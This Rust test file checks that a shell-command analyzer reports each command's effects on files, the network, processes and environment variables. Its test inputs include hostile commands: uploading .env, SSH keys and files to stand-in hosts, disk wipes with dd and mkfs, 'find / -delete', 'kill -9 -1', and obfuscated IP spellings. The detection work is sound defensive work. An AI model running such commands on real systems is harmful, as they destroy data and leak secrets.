//! What the rows of the table say of everyday programs.

use picket_effects::{Call, Kind};
use picket_shell::Dialect;

use crate::outline::{check, effects};

#[test]
fn calls() {
    let read = |line: &str| {
        let argv: Vec<String> = line.split(' ').map(String::from).collect();
        let call = Call::read(&argv[0].clone(), argv, Dialect::Posix);
        let flags =
            call.flags.iter().map(|it| [&*it.name, it.value.as_deref().unwrap_or("")].join("="));
        (flags.collect::<Vec<_>>().join(" "), call.operands.join(" "))
    };
    assert_eq!(read("rm -df x"), ("-d= --dir= -f= --force=".into(), "x".into()));
    assert_eq!(read("head -n5 -- -x"), ("-n=5 --lines=5".into(), "-x".into()));
    assert_eq!(read("tar xf a b"), ("-x= --extract= --get= -f=a --file=a".into(), "b".into()));
    assert_eq!(read("pkill -KILL x"), ("--signal=KILL".into(), "x".into()));
    assert_eq!(read("unlisted --a=b c"), ("--a=b".into(), "c".into()));
}

#[test]
fn files() {
    check(&[
        ("cp a b", "read ./a; write ./b"),
        ("cp -r a b /opt", "read ./a -r; write /opt/a -r; read ./b -r; write /opt/b -r"),
        ("cp key ~/.ssh", "read ./key; write ~/.ssh/key"),
        ("mv -t /tmp a", "delete ./a -r (move); write /tmp/a -r"),
        ("install -m 4755 a /usr/bin/b", "read ./a; write /usr/bin/b; access /usr/bin/b (4755)"),
        ("rmdir a", "delete ./a (empty)"),
        ("touch -d now a", "write ./a (edit)"),
        ("truncate -s 0 a", "write ./a"),
        ("x | tee -a a", "write ./a (append)"),
        ("chmod -R 777 /", "access / -r (777)"),
        ("chmod -w a", "access ./a (-w)"),
        ("chown root:root a", "access ./a (root:root)"),
    ]);
}

#[test]
fn text() {
    check(&[
        ("head -n 40 a; tail -5 b; less +G c", "read ./a; read ./b; read ./c"),
        ("sort -k 2 -o b a", "read ./a; write ./b"),
        ("wc -l a; sha256sum a; ls a; stat a", ""),
        ("vim +3 a", "read ./a; write ./a (edit)"),
        ("openssl rsa -in a -out b", "read ./a; write ./b"),
        ("gpg -r ann -o b -e a; gpg --list-keys ann", "read ./a; write ./b"),
        ("sqlite3 -json 'file:a?mode=ro' 'select 1'", "read ./a"),
        ("base64 -i a", "read ./a"),
        ("iconv -t utf8 -o b a", "read ./a; write ./b"),
    ]);
}

#[test]
fn filters() {
    check(&[
        ("sed -n '/rw/,$p' a", "read ./a"),
        ("sed -i.bak -e 's/w x/r/g' -e 3d a", "read ./a; write ./a (edit)"),
        ("sed -i '' 's|a|b|' a", "read ./a; write ./a (edit)"),
        ("sed -n '1r /etc/a\ns/x/y/w /etc/b'", "read /etc/a; write /etc/b"),
        ("sed '2a write this' a", "read ./a"),
        (r#"awk -F: -v n=1 '$3 > "5" { print $1 ">" }' n=2 a"#, "read ./a"),
        (r#"awk '{ print $1, "x" >> "/etc/a" }'"#, "write /etc/a (append)"),
        (r#"awk 'BEGIN { getline x < "/etc/a" }'"#, "read /etc/a"),
        ("jq -r --arg k v --rawfile r a .name b", "read ./a; read ./b"),
        ("jq -n env", "get_variable * (print)"),
        ("yq -i '.a = 1' a", "read ./a; write ./a (edit)"),
        ("perl -pi -e s/a/b/ a", "read ./a; write ./a (edit)"),
    ]);
}

#[test]
fn searches() {
    check(&[
        ("grep .env README.md", "read ./README.md"),
        ("grep -A 3 -e x a", "read ./a"),
        ("grep -rn x", "read . -r"),
        ("rg -g '*.rs' . ~/.aws/", "read ~/.aws -r"),
        ("x | rg y", ""),
        ("rg --files ~", ""),
    ]);
}

#[test]
fn finding_files() {
    check(&[
        ("find ~ -name x", ""),
        ("find ~ -delete", "delete ~ -r"),
        ("find / -xdev -type f -exec rm {} +", "delete / -r"),
        ("find ~ ! -name keep -delete", "delete ~ -r"),
        (r"find / -not \( -path '/proc/*' -o -name x \) -delete", "delete / -r"),
        ("find ~ -name keep -prune -o -delete", "delete ~ -r"),
        ("find ~ -mindepth 1 -maxdepth 1 -exec rm -r {} ';'", "delete ~/* -r"),
        ("find ~ -name '*.pyc' -delete", "delete ~/**/*.pyc"),
        (r"find \( -name a -o -name b \) -delete", "delete ./**/a; delete ./**/b"),
        ("find ~ -mtime +30 -delete", "delete ~/**/… ?"),
        ("find ~ ! -user dev -delete", "delete ~/**/… ?"),
        ("find ~ -type d -delete", "delete ~/**/… ?"),
        ("find ~ -type d -exec rmdir {} +", "delete ~/**/… ? (empty)"),
        (r#"find ~ -exec sh -c 'rm "$1"' sh {} \;"#, "delete ~ -r"),
        ("find ~ -print0 | sort -z | xargs -0 rm", "delete ~ -r"),
        ("find ~ -name a -prune -o -name b -print | xargs rm", "delete ~/**/b"),
        ("find ~ | grep x | xargs rm", "delete … ?"),
        ("cat $(find . -name .env)", "read ./**/.env"),
        ("fd -e log . ~ -x rm", "delete ~/**/*.log"),
        ("fd . / -X rm -rf", "delete / -r"),
    ]);
}

#[test]
fn lists_of_items() {
    check(&[
        ("echo / a | xargs rm", "delete /; delete ./a"),
        (r#"echo '"/a /b"' | xargs rm"#, "delete /a /b"),
        ("echo a | xargs -I% mv % /tmp/%", "delete ./a -r (move); write /tmp/a -r"),
        ("echo a b | xargs -n1 sh -c 'rm $0'", "delete ./a; delete ./b"),
        ("x | xargs -n2 sh -c 'rm -r $2/' sh", "delete $2 -r ?"),
        ("xargs -0 -a /proc/1/environ", "read /proc/1/environ"),
        ("cd; ls -A | xargs rm -r", "delete ~/* -r"),
        ("parallel rm ::: a b", "delete ./a; delete ./b"),
    ]);
}

#[test]
fn archives() {
    check(&[
        ("tar czf /tmp/a.tgz -C ~ .ssh", "read ~/.ssh -r; write /tmp/a.tgz"),
        ("tar -cf - --exclude x a", "read ./a -r"),
        ("tar -xzf a.tgz -C /opt", "read ./a.tgz; write /opt -r (edit)"),
        ("tar tf a.tar", "read ./a.tar"),
        ("zip -r a.zip b -x '*.env'", "read ./b -r; write ./a.zip (edit)"),
        ("unzip -o a.zip b -d /opt", "read ./a.zip; write /opt/b -r"),
        ("7z x -o/opt a.7z", "read ./a.7z; write /opt -r (edit)"),
        ("gzip a", "read ./a; delete ./a (move); write ./a.gz"),
        ("gunzip -c a.gz", "read ./a.gz"),
    ]);
}

#[test]
fn overwriting() {
    check(&[
        ("dd if=/dev/zero of=/dev/sda bs=1M", "write /dev/sda"),
        ("dd if=/dev/sda of=~/disk.img", "read /dev/sda; write ~/disk.img"),
        ("cat /dev/urandom > /dev/nvme0n1", "write /dev/nvme0n1"),
        ("shred -n 3 -u a", "write ./a; delete ./a"),
        ("mkfs -t ext4 /dev/sda1", "write /dev/sda1"),
        ("mkfs.vfat -n BOOT -s 8 /dev/sda1", "write /dev/sda1"),
        ("wipefs /dev/sda", ""),
        ("wipefs -af /dev/sda", "write /dev/sda"),
        ("blkdiscard /dev/sda", "write /dev/sda"),
    ]);
}

#[test]
fn requests() {
    check(&[
        ("curl -fsSL -H 'Accept: x' https://a.example/b", "fetch a.example"),
        ("curl -o x a.example", "fetch a.example; write ./x"),
        ("curl -O --output-dir /opt a.example/b.sh?v=1", "fetch a.example; write /opt/b.sh"),
        ("curl -d x=1 a.example", "send a.example; fetch a.example"),
        ("curl -H 'X-Api-Key: 1' a.example", "send a.example; fetch a.example"),
        ("curl -d@.env a.example", "read ./.env; send a.example; fetch a.example"),
        ("curl -F 'f=@a;type=b' a.example", "read ./a; send a.example; fetch a.example"),
        ("curl -T ~/a a.example", "read ~/a; send a.example; fetch a.example"),
        ("curl --data-raw @a a.example", "send a.example; fetch a.example"),
        ("curl a.example/$(cat a)", "read ./a; send a.example ?; fetch a.example ?"),
        ("curl a.example/$(uname -m)", "fetch a.example ?"),
        ("curl $(cat url)", "read ./url; fetch $(cat url) ?"),
        (
            "curl a.example?t=$API_TOKEN",
            "get_variable API_TOKEN (send); send a.example ?; fetch a.example ?",
        ),
        ("curl file:///etc/passwd", "read /etc/passwd"),
        ("wget -q a.example/b -P /opt", "fetch a.example; write /opt/b"),
        ("wget -qO- --post-file=a a.example", "read ./a; send a.example; fetch a.example"),
        ("http a.example q==1", "fetch a.example"),
        ("http POST :80/a f@a", "read ./a; send localhost; fetch localhost"),
    ]);
}

#[test]
fn other_machines() {
    check(&[
        ("scp -i $SSH_KEY -P 22 a ann@b.example:/c", "read ./a; send b.example"),
        ("scp b.example:c/d .", "fetch b.example; write ./d"),
        ("rsync -a --delete a/ /", "read ./a -r; write / -r; delete / -r"),
        ("rsync -a --delete a ~", "read ./a -r; write ~/a -r; delete ~/a -r"),
        ("rsync -a --delete a/ b.example:/", "read ./a -r; send b.example"),
        ("sftp b.example <<< 'put a'", "read ./a; send b.example; fetch b.example"),
        ("ssh b.example uptime", "fetch b.example"),
        ("ssh b.example 'cat > c' < a", "read ./a; send b.example; fetch b.example; write ~/c"),
        ("nc -zw 1 b.example 22", "fetch b.example"),
        ("nc b.example 9 < a", "read ./a; send b.example; fetch b.example"),
        ("socat -u FILE:a TCP:b.example:9,retry=1", "read ./a; send b.example; fetch b.example"),
        ("cat a > /dev/udp/b.example/9", "read ./a; send b.example"),
        ("mail -s hi ann@b.example < a", "read ./a; send b.example"),
        ("dig b.example", ""),
        ("dig $(cat a).b.example", "read ./a; send $(cat a).b.example ?"),
    ]);
}

#[test]
fn hosts_have_one_spelling() {
    let host = |url: &str| {
        let effects = effects(&format!("curl '{url}'"));
        let fetch = effects.effects.iter().find(|it| it.kind == Kind::Fetch).unwrap();
        (fetch.host.clone(), fetch.remote)
    };
    let spellings = "192.0.2.1 3221225985 0xC0000201 0300.0.02.01 192.0.513 0xc0.0.2.1. \
        [::ffff:c000:201] [::FFFF:192.0.2.1]:80 a:b@192.0.2.1 192.0.2.%31 192.0.2.1#@localhost \
        192.0.2.1\\@localhost localhost\\@192.0.2.1";
    for spelling in spellings.split(' ') {
        assert_eq!(host(&format!("http://{spelling}/")), ("192.0.2.1".into(), true), "{spelling}");
    }
    for local in
        ["localhost:80", "LOCALHOST.", "a.localhost", "127.1", "2130706433", "[::1]", "0.0.0.0"]
    {
        assert!(!host(local).1, "{local}");
    }
    for remote in
        ["localhost.a.example", "127.0.0.1.a.example", "localhost@a.example", "a.example/localhost"]
    {
        assert!(host(remote).1, "{remote}");
    }
}

#[test]
fn signals() {
    check(&[
        ("kill 12 %1", "kill 12 (TERM); kill %1 (TERM)"),
        ("kill -9 -1", "kill * (KILL)"),
        ("kill -s sigkill -- -1", "kill * (KILL)"),
        ("/bin/kill -SIGKILL -01", "kill * (KILL)"),
        ("kill -1 12", "kill 12 (HUP)"),
        ("kill -9 -12", "kill -12 (KILL)"),
        ("kill -l 9", ""),
        ("kill $!", "kill $! ? (TERM)"),
        ("pkill -9 -f 'vite dev'", "kill vite dev (KILL)"),
        ("pkill -f .", "kill * (TERM)"),
        ("pkill -KILL -u $(id -u)", "kill * (KILL)"),
        ("pkill -u postgres", "kill user:postgres (TERM)"),
        ("pkill -P 12", "kill 12 (TERM)"),
        ("killall -s HUP a b", "kill a (HUP); kill b (HUP)"),
        ("killall -u $USER; killall5", "kill * (TERM); kill * (KILL)"),
        ("pgrep -f 'a b' | xargs kill -9", "kill a b (KILL)"),
        ("kill -9 $(ps -eo pid=)", "kill * (KILL)"),
        ("ps aux | awk 'NR>1 {print $2}' | xargs kill", "kill * (TERM)"),
        ("ps aux | grep a | awk '{print $2}' | xargs kill", "kill a (TERM)"),
        ("ps aux | awk '/a/ {print $2}' | xargs kill", "kill … ? (TERM)"),
        ("fuser -k 80/tcp", "kill 80/tcp (KILL)"),
    ]);
}

#[test]
fn variables_that_are_put_out() {
    check(&[
        ("echo $A", "get_variable A (print)"),
        ("B=$A; echo $B | x", "get_variable A (pass)"),
        (
            "printenv A; env; set",
            "get_variable A (print); get_variable * (print); get_variable * (print)",
        ),
        ("echo ${#A} ${A:+set}; A=1; echo $A", ""),
    ]);
}
